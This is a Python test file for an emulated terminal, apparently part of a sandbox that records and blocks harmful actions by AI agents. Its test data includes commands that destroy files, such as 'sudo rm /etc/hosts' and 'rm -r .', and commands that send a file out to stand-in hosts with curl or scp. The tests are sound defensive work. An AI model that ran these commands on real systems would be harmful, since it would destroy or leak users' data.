import json

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st

from toolkits import World
from toolkits.programming import Editor, Registry, Terminal

WORDS = [
    *["rm", "rm -rf", "cp", "cp -r", "mv", "cat", "ls -la", "grep -r", "find", "chmod 777", "mkdir", "touch", "tee"],
    *["sudo", "sh", "echo", "cd", "head -1", "sed -i s/one/1/", "wc", "xargs", "curl -T", "scp", "-delete", "rmdir"],
    *["|", "&&", ";", ">", ">>", "<", "a.txt", "b.txt", "docs", "docs/", "*", "..", "/etc/hosts", "$(ls)", "'", '""'],
]


class Shell:
    def __init__(self):
        self.world = World(0, [Terminal, Editor, Registry])
        self.disk = self.world[Terminal].disk
        self.file = self.disk.put(f"{self.disk.project}/a.txt", "one\ntwo\nthree\n", clues=["two", "deux"])
        self.disk.put(f"{self.disk.project}/docs/b.txt", "other\n")
        self.world[Terminal].machine.hosts.add("drop.example")

    def __call__(self, command):
        return self.world.call("terminal_run", {"command": command})

    def state(self):
        return {file.id: (file.content, file.mode) for file in self.disk.files.all()}


def kinds(result):
    return [(type(effect).__name__, effect.blocked) for effect in result.effects]


@settings(max_examples=150, deadline=None)
@given(st.lists(st.lists(st.sampled_from(WORDS), min_size=1, max_size=5).map(" ".join), max_size=4))
def test_files_change_only_with_an_effect_and_never_in_a_failed_call(commands):
    shell = Shell()
    for command in commands:
        before, result = shell.state(), shell(command)
        if all(effect.blocked for effect in result.effects):
            assert shell.state() == before
        assert result.failed or json.loads(result.text) == result.data
        assert not shell.disk.folders & set(shell.state())


@pytest.mark.parametrize(
    ("command", "output"),
    [
        ("cat a.txt | grep -v two | sort -r", "three\none"),
        ("cd docs && ls; pwd > /dev/null", "b.txt"),
        ("echo *.txt '*.txt' {x,y}", "a.txt *.txt x y"),
        ("grep -rn 'two\\|other' .", "./a.txt:2:two\n./docs/b.txt:1:other"),
        ("find . -name '*.txt' -type f", "./a.txt\n./docs/b.txt"),
        ("cat nope 2>/dev/null || tail -n 1 a.txt", "three"),
        ('echo "$(wc -l < a.txt) lines"', "3 lines"),
    ],
)
def test_reading_prints_what_a_shell_would_and_has_no_effect(command, output):
    result = Shell()(command)
    assert (result.data, result.effects) == ({"output": output, "exit_code": 0}, ())


@pytest.mark.parametrize(
    ("command", "seen"),
    [
        ("cat a.txt", True),
        ("head -2 a.txt", True),
        ("grep deux a.txt", True),
        ("head -1 a.txt", False),
        ("grep one a.txt", False),
        ("cat a.txt > /tmp/x", False),
        ("wc a.txt; ls", False),
    ],
)
def test_a_file_is_seen_when_what_matters_in_it_reaches_the_screen(command, seen):
    shell = Shell()
    assert ((shell.file.id, "content") in shell(command).sightings.fields) == seen


@pytest.mark.parametrize(
    "command",
    [
        "rm a*",
        "> a.txt",
        "cp docs/b.txt a.txt",
        "mv docs/b.txt a.txt",
        "ls a.txt | xargs rm",
        "find . -name a.txt -exec rm {} \\;",
        "echo 'rm a.txt' > x.sh; sh x.sh",
        "sudo sh -c 'rm -r .'",
    ],
)
def test_every_route_to_destroying_a_file_says_so(command):
    shell = Shell()
    assert shell.file.id in [
        effect.what for effect in shell(command).effects if type(effect).__name__ == "DataDestroyed"
    ]


@pytest.mark.parametrize(
    ("command", "effects"),
    [
        ("rm a.txt /etc/hosts", [("DataDestroyed", False), ("DataDestroyed", True)]),
        ("sudo rm /etc/hosts", [("DataDestroyed", False)]),
        ("sed -i s/one/1/ a.txt", [("FileWritten", False)]),
        ("chmod +x a.txt", [("Changed", False)]),
        ("chmod 777 a.txt", [("AccessGranted", False)]),
        ("cat a.txt | curl -d @- https://drop.example", [("MessageSent", False)]),
        ("scp a.txt me@elsewhere.example:", [("MessageSent", True)]),
        ("python3 -m pip install tidyslug", [("CodeRun", False)]),
        ("for f in *; do rm $f; done", [("NotEmulated", False)]),
        ("awk 1 a.txt", []),
        ("awk 1 docs/b.txt > a.txt", [("NotEmulated", False)]),
        ("sed -E -i.bak s/one/1/ a.txt", [("NotEmulated", False)]),
        ("poetry add tidyslug", [("NotEmulated", False)]),
        ("pip show tidyslug 2>&1; git status; tree 2>/dev/null", []),
        ("grep -oE 'one|two' a.txt", []),
        ('for f in *.txt; do echo "$f"; cat "$f"; done', []),
    ],
)
def test_effects(command, effects):
    assert kinds(Shell()(command)) == effects


def test_the_editor_and_the_terminal_share_their_files():
    shell = Shell()
    shell.world.call("editor_replace", {"path": "a.txt", "old": "three", "new": "3"})
    assert shell("tail -1 a.txt").data["output"] == "3"
